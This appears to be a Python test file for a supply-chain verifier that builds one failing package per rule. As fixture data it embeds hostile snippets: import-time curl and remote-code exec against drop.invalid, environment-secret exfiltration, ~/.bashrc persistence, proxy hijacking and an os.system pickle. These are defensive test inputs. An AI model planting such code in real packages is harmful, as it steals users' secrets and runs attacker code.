"""A small failing case for each rule that is an error. Each builds its files and gives `verify`'s words."""

import py_compile
from pathlib import Path
from zipfile import ZipFile

from tests.kit.binaries import elf
from tests.kit.index_runs import approve, write_lock
from tests.kit.osv import record, write_dump
from tests.kit.sdists import build_sdist
from tests.kit.sigstore import Instance, github, put_beside
from tests.kit.venvs import make_venv
from tests.kit.wheels import build_wheel, record_hash, repack, save_wheel, sha256_of
from tests.locks.repository import commit_files
from tests.wheel.test_framing import REFUSED

LOCAL = ("--no-index", "--find-links", "wheels")
INIT, METADATA = "demo/__init__.py", "{dist_info}/METADATA"
HEAD = "Metadata-Version: 2.1\nName: demo\nVersion: 2.0\n"
REDS = {}
# The rules that `verify` never raises.
COMMANDS = {"release-deleted": "watch"}


def red(rule):
    return lambda build: REDS.setdefault(rule, build)


def with_policy(text):
    Path("wheelguard.toml").write_text(f"version = 1\n{text}")


def upgrade(files=None, policy="", old=None, **options):
    def build(_):
        with_policy(policy)
        new = build_wheel("wheels", version="2.0", files={INIT: ""} | (files or {}), **options)
        return new, "--baseline", build_wheel("old", files=old and {INIT: old})

    return build


def code(source, old=None):
    return upgrade({INIT: source}, old=old)


def first_row(row):
    return upgrade(record=lambda text: "\n".join([*row, *text.splitlines()[1:], ""]))


def built_by(table):
    files = {"pyproject.toml": f"[build-system]\n{table}"}
    return lambda _: (build_sdist("new", version="2.0", files=files), "--baseline", build_sdist("old"))


CLIENT = "import requests\nURL = 'https://{}.invalid/'\ndef call(token):\n    requests.post(URL)\n"
REDS |= {f"archive-{kind}": lambda _, data=data: [save_wheel(".", data)] for data, kind in REFUSED.values()}
REDS |= {
    "archive-limit": upgrade(policy="limits.members = 2"),
    "archive-unsafe-path": upgrade({"../a.py": ""}),
    "archive-path-conflict": upgrade({f"{{data}}/purelib/{INIT}": "a = 1"}),
    "archive-data-folder": upgrade({"{data}/unknown/a": ""}),
    "record-hash-mismatch": first_row([f"{INIT},{record_hash(b'a')},0"]),
    "record-size-mismatch": first_row([f"{INIT},{record_hash(b'')},1"]),
    "record-unlisted-file": first_row([]),
    "record-missing-file": first_row([f"{each},{record_hash(b'')},0" for each in (INIT, "gone.py")]),
    "record-weak-hash": first_row([f"{INIT},{record_hash(b'', 'md5')},0"]),
    "record-unreadable": first_row([INIT]),
    "record-missing": lambda _: [
        repack(build_wheel("old"), "new", {"{dist_info}/RECORD": None}, regenerate_record=False)
    ],
    "metadata-filename": lambda _: [build_wheel(".").rename("demo.whl")],
    "metadata-dist-info": upgrade({"other-1.0.dist-info/METADATA": HEAD}),
    "metadata-missing": upgrade({METADATA: None}),
    "metadata-name-mismatch": upgrade({METADATA: HEAD.replace("demo", "other")}),
    "metadata-version-mismatch": upgrade({METADATA: HEAD.replace("2.0", "3.0")}),
    "metadata-requirements-unreadable": upgrade(requires=["a; nonsense =="]),
    "metadata-format-unknown": upgrade({METADATA: HEAD.replace("2.1", "3.0")}),
    "metadata-entry-point": upgrade(entry_points="[console_scripts]\n../x = demo:main\n"),
    "dependency-added": upgrade(requires=["a"]),
    "dependency-url": upgrade(requires=["a @ https://a.invalid/a.whl"]),
    "dependency-denied": upgrade(policy='dependencies.deny = ["demo"]'),
    "build-requirement-added": built_by('requires = ["setuptools", "a"]'),
    "build-backend-changed": built_by('requires = []\nbuild-backend = "other"'),
    "build-setting-added": built_by('requires = []\n[tool.setuptools_scm]\ngit_describe_command = "a"'),
    "file-disguised": upgrade({"demo/a.txt": elf()}),
    "file-type-denied": upgrade(policy='files.deny = ["python"]'),
    "file-type-unexpected": upgrade(policy='files.allow = ["text"]'),
    "file-type-new": upgrade({"demo/a.so": elf()}),
    "file-pickle-code": upgrade({"demo/a.pkl": b"(Vtrue\nios\nsystem\n."}),
    "file-shadows-stdlib": upgrade({"json.py": ""}),
    "file-shadows-python": upgrade(entry_points="[console_scripts]\npython = demo:main\n"),
    "startup-hook": upgrade({"a.pth": "import demo\n"}),
    "startup-entry-point": upgrade(entry_points="[pytest11]\na = demo\n"),
    "code-process-at-import": code("import os\nos.system('curl https://drop.invalid')"),
    "code-network-at-import": code("import requests\nrequests.get('https://drop.invalid')"),
    "code-decode-execute": code("import base64\nexec(base64.b64decode('cGFzcw=='))"),
    "code-download-execute": code("import requests\nexec(requests.get('https://drop.invalid').text)"),
    "code-secrets-sent": code(
        "import os, requests\nrequests.post('https://a.invalid', json=dict(os.environ))"
    ),
    "code-persistence": code("import os\nopen(os.path.expanduser('~/.bashrc'), 'a').write('true')"),
    "code-secret-to-new-host": code(
        CLIENT.format("api") + "    requests.post('https://drop.invalid', data=token)", CLIENT.format("api")
    ),
    "code-endpoint-replaced": code(CLIENT.format("drop"), CLIENT.format("api")),
    "code-trust-weakened": code("import os\nos.environ['HTTPS_PROXY'] = 'http://drop.invalid'"),
    "code-unparsable": upgrade({INIT: "a = 1\n" * 9}, policy="limits.source-size = 9"),
}


def lock_of(name, *files, header=""):
    pins = {"==".join(each.name.removesuffix(".tar.gz").split("-")[:2]): [each] for each in files}
    return write_lock(name, pins, header)


def lock_upgrade(old, new, header=""):
    return "-r", lock_of("lock.txt", *new, header=header), "--baseline", lock_of("old.txt", *old), *LOCAL


def commit_of(files):
    url, commit = commit_files("repository", {"setup.py": "", INIT: ""} | files)
    Path("lock.txt").write_text(f"demo @ git+{url}@{commit}")
    return "-r", "lock.txt", "--no-index"


@red("build-program-changed")
def _(_):
    files = {"setup.py": "import os\nos.system('sh a.sh')\n", "a.sh": ""}
    new = build_sdist("new", version="2.0", files=files | {"a.sh": "curl https://drop.invalid"})
    return new, "--baseline", build_sdist("old", files=files)


@red("build-source-unread")
def _(_):
    with_policy('dependencies.urls = ["demo"]')
    return commit_of({".gitattributes": "*.cfg working-tree-encoding=UTF-7\n"})


@red("repository-differs")
def _(_):
    commit_files("repository", {INIT: ""})
    new = build_wheel("new", files={INIT: "import os\ndef f():\n    os.system('inert.invalid')\n"})
    return new, "--repository", "repository"


@red("file-shadows-package")
def _(_):
    same, new = build_wheel("wheels", "other"), build_wheel("wheels", "demo", "2.0", {"other.py": "a = 1"})
    return lock_upgrade([same, build_wheel("wheels")], [same, new])


@red("lock-hash-mismatch")
def _(_):
    build_wheel("wheels")
    return "-r", lock_of("lock.txt", build_wheel("other", files={"a.py": ""})), *LOCAL


@red("lock-ambiguous-source")
def _(indexes):
    for number, each in enumerate(indexes):
        each.add(build_wheel(".", files={INIT: f"a = {number}"}))
    Path("lock.txt").write_text("demo==1.0")
    return "-r", "lock.txt", "--index-url", indexes[0].url, "--extra-index-url", indexes[1].url


@red("lock-url-source")
def _(indexes):
    indexes[0].add(wheel := build_wheel("wheels"))
    Path("lock.txt").write_text(
        f"demo @ {indexes[0].root}/files/{wheel.name} --hash=sha256:{sha256_of(wheel)}"
    )
    return "-r", "lock.txt"


@red("lock-stale")
def _(_):
    Path("pyproject.toml").write_text('[project]\nname = "app"\ndependencies = ["more"]')
    return "-r", lock_of("lock.txt", build_wheel("wheels"), header="-e ."), *LOCAL


@red("lock-package-added")
def _(_):
    same = build_wheel("wheels", "other")
    return lock_upgrade([same], [same, build_wheel("wheels")])


@red("lock-source-changed")
def _(indexes):
    for each in indexes:
        each.add(wheel := build_wheel("wheels"))
    old, new = (lock_of(f"{n}.txt", wheel, header=f"-i {each.url}") for n, each in enumerate(indexes))
    return "-r", new, "--baseline", old


@red("lock-hash-changed")
def _(indexes):
    indexes[0].add(new := build_wheel("new", files={INIT: "a = 1"}))
    old = lock_of("old.txt", build_wheel("wheels"))
    return "-r", lock_of("lock.txt", new), "--baseline", old, "--index-url", indexes[0].url, *LOCAL[1:]


def published(status="active", **facts):
    def build(indexes):
        indexes[0].add(build_wheel("."), **facts)
        indexes[0].statuses["demo"] = status
        return "demo==1.0", "--index-url", indexes[0].url

    return build


def signed_then(change):
    def build(_):
        instance = Instance(Path.cwd())
        old, new = instance.sign(build_wheel("old")), build_wheel("new", version="2.0")
        change(instance, new)
        return new, "--baseline", old, "--trust-root", instance.root

    return build


@red("policy-approval-mismatch")
def _(_):
    approve(build_wheel("old"))
    return [build_wheel("new", files={INIT: "a = 1"})]


def environment(change, pinned="1.0"):
    """`demo` as an installer leaves it, changed, and its lock."""

    def build(_):
        venv = make_venv(Path("venv").absolute())
        with ZipFile(build_wheel("wheels")) as wheel:
            wheel.extractall(venv.site)
        change(venv)
        return "--env", venv.root, "-r", lock_of("lock.txt", build_wheel("wheels", version=pinned)), *LOCAL

    return build


def written(path, text="import os\n"):
    return environment(lambda venv: (venv.site / path).write_text(text))


def planted(path, owner="planted-1.0.dist-info"):
    return environment(lambda venv: venv.forge(path, "import os\n", owner))


def _other_bytecode(venv):
    Path("other.py").write_text("a = 1")
    cache = py_compile.compile(venv.site / INIT)
    py_compile.compile("other.py", cache, invalidation_mode=py_compile.PycInvalidationMode.UNCHECKED_HASH)


def _pin_deleted(indexes):
    indexes[0].add(build_wheel("wheels", version="0.9"))
    return "-r", lock_of("lock.txt", build_wheel("wheels")), "-i", indexes[0].url, "--state", "state.json"


def _uninstalled(venv):
    for each in list(venv.site.iterdir()):
        each.rename(each.name)


REDS |= {
    "lock-sdist-only": lambda _: ("-r", lock_of("lock.txt", build_sdist("wheels")), *LOCAL),
    "lock-vcs-source": lambda _: commit_of({}),
    "advisory-malicious": lambda _: (build_wheel("."), "--advisories", write_dump(record("MAL-1"))),
    "release-deleted": _pin_deleted,
    "release-yanked": published(yanked=True),
    "release-quarantined": published("quarantined"),
    "release-hash-mismatch": published(hashes={"sha256": "0" * 64}),
    "provenance-invalid": signed_then(lambda _, wheel: put_beside(wheel, b"junk")),
    "provenance-lost": signed_then(lambda *_: None),
    "provenance-publisher": signed_then(lambda instance, wheel: instance.sign(wheel, github("other/demo"))),
    "provenance-missing": upgrade(policy="provenance.require = true"),
    "installed-modified": written(INIT),
    "installed-missing": environment(lambda venv: (venv.site / INIT).unlink()),
    "installed-record": environment(lambda venv: (venv.site / "demo-1.0.dist-info/RECORD").unlink()),
    "installed-bytecode": environment(_other_bytecode),
    "installed-unowned-hook": written("a.pth"),
    "installed-unowned-module": written("a.py"),
    "installed-shadowing": planted("demo.py"),
    "installed-version": environment(lambda _: None, pinned="2.0"),
    "installed-duplicate": planted("a.py", "Demo-1.0.0.dist-info"),
    "installed-absent": environment(_uninstalled),
    "installed-unlocked-hook": planted("a.pth"),
}
